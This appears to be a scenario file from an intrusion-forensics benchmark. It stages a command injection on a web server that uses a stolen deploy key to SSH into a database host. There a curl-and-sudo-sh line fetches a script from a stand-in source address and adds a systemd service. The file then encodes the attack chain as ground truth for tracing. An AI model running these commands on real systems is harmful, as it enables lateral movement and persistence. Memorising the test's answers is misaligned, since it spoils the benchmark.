"""A command injected on the web server uses a deployment key to run a script on another host, and adds a service."""

from bench.stories.guest.daemons import start_cron
from bench.stories.guest.logins import ANY_HOST_CHORES, SSHD, SUDO, add_colleagues, start_sshd
from bench.stories.guest.machine import HOSTS, KEY, put
from bench.stories.guest.stage import Stage
from bench.stories.guest.web import SERVER, Site
from bench.stories.truth import Step, Trace, Truth, chain, connection, file, process

DEPLOY_KEY, SCRIPT, UNIT = "/srv/shop/.deploy_key", "/tmp/.u", "/etc/systemd/system/sync.service"


def play(stage: Stage) -> Truth:
    site = Site(stage, "web1")
    start_sshd(stage, "db1")
    start_cron(stage, "web1")
    site.start()
    add_colleagues(stage, "deploy@db1", (*ANY_HOST_CHORES, "sudo ls /root"))
    put(DEPLOY_KEY, KEY.read_text(), 0o600, "www-data")
    intruder, source = stage.address(), stage.address()
    stage.world.files["u"] = f"echo '[Service]' | tee {UNIT}\n".encode()
    remote = f"curl -s -o {SCRIPT} http://{source}/u; sudo sh {SCRIPT}"

    with stage.recording("site"):
        site.await_visits(100, 200)
        site.calm_down()
        site.inject(intruder, "ls -a /srv/shop; cat /etc/hosts")
        attack = site.inject(
            intruder, f"ssh -i {DEPLOY_KEY} -o UserKnownHostsFile=/dev/null deploy@{HOSTS['db1']} '{remote}'"
        )
        site.await_visits(30, 60)

    roles = {
        "attack": attack.connection,
        "server": SERVER,
        "shell": process("dash", "* ssh -i *"),
        "key": file(DEPLOY_KEY),
        "ssh": process("ssh"),
        "out": connection(HOSTS["db1"], 22),
        "in": connection(HOSTS["web1"], local_port=22),
        "remote shell": process("bash", "bash -c curl *"),
        "source": connection(source),
        "curl": process("curl"),
        "script": file(SCRIPT),
        "sh": process("dash", f"sh {SCRIPT}"),
        "tee": process("tee"),
        "unit": file(UNIT),
    }
    hop = [
        *chain("attack", "server", "shell", "ssh", "out", "in"),
        Step("in", "remote shell", SSHD),
        *chain("remote shell", "curl", "script", "sh"),
        Step("remote shell", "sh", SUDO),
    ]
    unit = chain("sh", "tee", "unit")
    inputs = [Step("key", "ssh"), Step("source", "curl")]
    return Truth(
        roles,
        [
            Trace("backward", f"file:{UNIT}", [*hop, *inputs, *unit], entry=("attack",), fallback="tee"),
            Trace("forward", f"ip:{intruder}", [*hop, *unit], fallback="shell", cleans_up=True),
        ],
        leftovers=("script", "unit"),
        clock_errors={host: round(stage.random.uniform(-2, 2), 3) for host in ("web1", "db1")},
    )
